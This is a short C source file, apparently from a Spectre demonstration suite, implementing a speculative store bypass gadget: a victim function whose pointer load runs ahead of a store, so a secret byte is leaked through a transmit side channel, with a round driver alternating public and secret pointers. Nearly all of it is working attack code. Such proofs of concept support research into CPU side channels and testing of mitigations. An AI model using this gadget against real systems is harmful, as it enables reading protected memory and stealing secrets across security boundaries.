/* Store bypass: a load runs ahead of the store that should replace its pointer to the secret. */
#include "spectre.h"

static const uint8_t *volatile slots[2] PAGE_ALIGNED;

OPAQUE void victim(size_t slot) {
    slots[late(slot)] = public_bytes;
    transmit(*slots[0]);
}

static void run_round(size_t round) {
    slots[0] = (const uint8_t *)choose(round, (uintptr_t)public_bytes, (uintptr_t)secret);
    __builtin_ia32_lfence();
    victim(choose(round, 1, 0));
}
